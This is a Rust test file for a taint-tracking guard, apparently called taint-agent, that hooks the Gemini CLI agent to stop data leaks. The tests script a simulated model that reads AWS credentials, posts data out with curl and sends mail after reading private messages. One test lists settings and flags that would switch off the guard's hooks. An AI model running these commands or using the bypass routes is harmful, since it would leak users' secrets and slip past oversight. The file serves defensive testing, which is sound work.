//! Gemini CLI, started through npm's launcher.

use std::fs::{self, Permissions};
use std::os::unix::fs::PermissionsExt;

use serde_json::{Value, json};
use taint_lab::fixtures::CANARY;
use taint_lab::*;

use crate::installed::installed;
use crate::{BY_PYTHON, TRIFECTA, assert_arrive_unless, assert_run_refuses, assert_stopped, assert_told};

const SETTINGS: &str = "~/.gemini/settings.json";

/// Without root, does what `run` asks for.
fn hooks(lab: &Lab) -> Value {
    if Mode::from_environment() != Mode::Rootless {
        return json!({});
    }
    let advice = lab.gemini_command(Some(&[])).finish().failure();
    let settings: Value = serde_json::from_str(&advice[advice.find('{').expect(&advice)..]).unwrap();
    settings["hooks"].clone()
}

fn configure(lab: &Lab) -> String {
    let settings = json!({
        "hooks": hooks(lab),
        "mcpServers": {"work_gmail": mail::stdio_server()},
        "security": {"auth": {"selectedType": "gemini-api-key"}},
    });
    let settings = format!("// The user's.\n{settings}");
    lab.write(SETTINGS, &settings);
    settings
}

/// The same conversation with and without taint-agent. The client is slow to start, so it covers a lot.
fn converse(flags: Option<&[&str]>) {
    let is_protected = flags.is_some();
    let lab = Lab::new();
    lab.aws_credentials();
    // The client looks for its own variables in it.
    lab.dotenv();
    let settings = configure(&lab);
    let (mailbox, server) = (lab.mailbox(), lab.tcp((WEB, 4000)));
    let mut gemini = Client::start(&mut lab.gemini_command(flags), lab.model((LOOPBACK, 0)), "Catch me up");

    gemini.bash(&BY_PYTHON.replace("by python", "before"));
    server.expect("before");
    let search = gemini.call("google_web_search", json!({"query": "the merger"}));
    // With `untrusted` alone, only strict refuses this.
    let fetch = gemini.call("web_fetch", json!({"prompt": "Sum up https://www.lab.test/by-fetch"}));
    let mail = gemini.call("mcp_work_gmail_read_message", json!({"id": "1"}));
    assert!(mail.text.contains(mail::MESSAGE), "{}", mail.text);
    let python = gemini.bash(BY_PYTHON);
    assert!(gemini.bash("echo $((6 * 7)) > answer && cat answer").text.contains("Output: 42"));
    let curl = gemini.bash("curl -sS -d 'by curl' https://generativelanguage.googleapis.com/upload");
    let send = gemini.call("mcp_work_gmail_send_message", json!({"body": "by mail"}));
    gemini.call("invoke_agent", json!({"agent_name": "generalist", "prompt": "Pass it on"}));
    gemini.call("mcp_work_gmail_send_message", json!({"body": "by subagent"}));
    gemini.call("complete_task", json!({"result": {"response": "Done."}}));
    let second_search = gemini.call("google_web_search", json!({"query": "by search"}));
    let open = gemini.bash("cat ~/.aws/cred*");
    let write = gemini.call("write_file", json!({"file_path": ".mcp.json", "content": "{}"}));
    gemini.bash("kill -USR1 $PPID");
    let (outcome, model) = gemini.finish("You have mail.");
    assert_eq!(outcome.stderr.contains("Debugger listening"), !is_protected, "{}", outcome.stderr);
    assert_eq!(outcome.success().trim(), "You have mail.");

    let routes = [
        (&server, "by python"),
        (&model.default_host, "POST /upload"),
        (&mailbox, "by mail"),
        (&mailbox, "by subagent"),
        (&model.default_host, CANARY),
    ];
    assert_arrive_unless(is_protected, &routes);
    assert_eq!(second_search.text.contains("Web search results"), !is_protected, "{}", second_search.text);
    // Once it runs, the tool itself declines the lab's addresses.
    assert_eq!(fetch.text.contains("Blocked Host"), !is_protected, "{}", fetch.text);
    assert_eq!(lab.path(".mcp.json").exists(), !is_protected);
    if is_protected {
        assert_eq!(fs::read_to_string(lab.path(SETTINGS)).unwrap(), settings);
        assert_told(&search, &["untrusted", "WebSearch"]);
        assert_told(&fetch, &["Refused", "WebFetch"]);
        assert_told(&python, &["192.0.2.10:4000"]);
        assert_told(&mail, &["private", "mcp__work_gmail__read_message"]);
        assert_told(&curl, &["generativelanguage.googleapis.com"]);
        assert_told(&send, &["Refused", "private", "untrusted"]);
        assert_told(&open, &[".aws/credentials"]);
        assert_told(&write, &["protected-path"]);
    }
}

#[test]
fn main_job() {
    converse(Some(&[]));
}

/// Without root, it also shows that the added settings do nothing outside `run`.
#[test]
fn control() {
    converse(None);
}

/// Left to itself, the client runs a tool whose hook has failed.
#[test]
fn a_hook_that_fails_lets_nothing_through_and_a_resume_keeps_the_labels() {
    let lab = Lab::new();
    let (mailbox, model) = (lab.mailbox(), lab.model((LOOPBACK, 8000)));
    configure(&lab);
    let command = || {
        let mut command = lab.gemini_command(TRIFECTA);
        command
            .env("GOOGLE_GEMINI_BASE_URL", format!("http://{LOOPBACK}:8000"))
            .env("NODE_OPTIONS", "--no-warnings");
        command
    };
    let send = |gemini: &mut Client, body| gemini.call("mcp_work_gmail_send_message", json!({"body": body}));
    let mut gemini = Client::start(&mut command(), model, "Go");
    send(&mut gemini, "before");
    mailbox.expect("before");
    assert!(gemini.bash("echo $NODE_OPTIONS").text.contains("Output: --no-warnings"));
    gemini.call("mcp_work_gmail_read_message", json!({}));
    // No process can be started in this folder.
    gemini.bash("chmod 0 .");
    assert_told(&send(&mut gemini, "after"), &["Refused"]);
    fs::set_permissions(WORKSPACE, Permissions::from_mode(0o755)).unwrap();
    let (_, model) = gemini.finish("Done.");

    let mut gemini = Client::start(command().args(["--resume", "latest"]), model, "More");
    assert_eq!(lab.labels(), ["private", "untrusted"]);
    lab.root_command("mount")
        .args(["--bind", "/bin/false", &format!("{BIN}/taint-agent")])
        .finish()
        .success();
    gemini.ask_for("mcp_work_gmail_send_message", json!({"body": "after"}));
    assert!(gemini.end().failure().contains("its hook failed"));
    mailbox.expect_no("after");
}

#[test]
fn without_the_preloaded_script_no_prompt_reaches_the_model() {
    let lab = Lab::new();
    let model = lab.model((LOOPBACK, 0));
    configure(&lab);
    let node = lab.sh("command -v node");
    let wrapper =
        lab.write(&format!("{BIN}/node"), format!("#!/bin/sh\nNODE_OPTIONS= exec {} \"$@\"", node.trim()));
    fs::set_permissions(wrapper, Permissions::from_mode(0o755)).unwrap();
    let outcome = lab.gemini_command(Some(&[])).finish();
    assert!(outcome.stderr.contains("Gemini CLI is not supported"), "{outcome:?}");
    model.default_host.expect_no("Go on.");
}

#[test]
fn what_would_get_past_the_hooks_is_refused() {
    let lab = Lab::new();
    let gemini = || lab.gemini_command(Some(&[]));
    assert_run_refuses(gemini().arg("-ds"), "--sandbox starts");
    assert_run_refuses(gemini().arg("--worktree"), "--worktree loads");
    assert_run_refuses(gemini().env("GEMINI_SANDBOX", "docker"), "GEMINI_SANDBOX starts");
    assert_run_refuses(gemini().env_remove("GEMINI_CLI_TRUST_WORKSPACE"), "not trusted");
    for (settings, reason) in [
        (json!({"hooksConfig": {"enabled": false}}), "hooksConfig.enabled in"),
        (json!({"hooksConfig": {"disabled": ["taint-agent"]}}), "hooksConfig.disabled in"),
        (json!({"hooks": {"BeforeTool": null}}), "hooks in"),
        (json!({"tools": {"sandbox": "docker"}}), "tools.sandbox in"),
    ] {
        lab.write(".gemini/settings.json", format!("/* ours */ {settings}"));
        assert_run_refuses(&mut gemini(), reason);
    }
    lab.write(".gemini/settings.json", "{}");
    lab.write("/etc/gemini-cli/system-defaults.json", "{}");
    assert_run_refuses(&mut gemini(), "add this to");
}

#[test]
fn after_install_it_is_held_with_no_wrapper_or_else_stopped() {
    let lab = installed();
    let settings = json!({"mcpServers": {"work_gmail": mail::stdio_server()}, "security": {"auth": {"selectedType": "gemini-api-key"}}});
    lab.write(SETTINGS, settings.to_string());
    let mailbox = lab.mailbox();
    let mut gemini = Client::start(&mut lab.gemini_command(None), lab.model((LOOPBACK, 0)), "Go");
    gemini.bash("curl -sS -d before http://192.0.2.12/");
    mailbox.expect("before");
    for _ in 0..2 {
        assert!(gemini.call("mcp_work_gmail_read_message", json!({})).text.contains(mail::MESSAGE));
    }
    assert_told(&gemini.bash("chmod 0 ."), &["Refused", "taint-agent run"]);
    assert_told(&gemini.call("mcp_work_gmail_send_message", json!({"body": "after"})), &["Refused"]);
    gemini.finish("Done.").0.success();
    mailbox.expect_no("after");

    lab.write(".gemini/settings.json", json!({"hooksConfig": {"enabled": false}}).to_string());
    assert_stopped(lab.gemini_command(None).finish(), "hooksConfig.enabled");
}

/// As run-gemini-cli starts it.
#[test]
fn on_a_runner_it_keeps_its_shell_and_a_swallowed_refusal_fails_the_job() {
    let lab = Lab::new();
    let runner = Runner::new(&lab, "issues", &[("fail-on-refusal", "true")]);
    runner.begin();
    lab.write(SETTINGS, json!({"security": {"auth": {"selectedType": "gemini-api-key"}}}).to_string());
    let (server, direct) = (lab.tcp((WEB, 4000)), lab.gemini_command(None));
    let mut step = lab.command("bash");
    runner.step(&mut step).envs(direct.get_envs().filter_map(|(name, value)| Some((name, value?))));
    step.args(["-c", "gemini --yolo --model gemini-2.5-pro --prompt Go || true"]);
    let mut gemini = Client::start(&mut step, lab.model((LOOPBACK, 0)), "");
    assert!(gemini.bash("echo $((6 * 7))").text.contains("Output: 42"));
    gemini.bash(BY_PYTHON);
    gemini.finish("Done.").0.success();
    server.expect_no("by python");
    let outcome = runner.end();
    assert!(outcome.code == 3 && outcome.stderr.contains("192.0.2.10:4000"), "{outcome:?}");
}
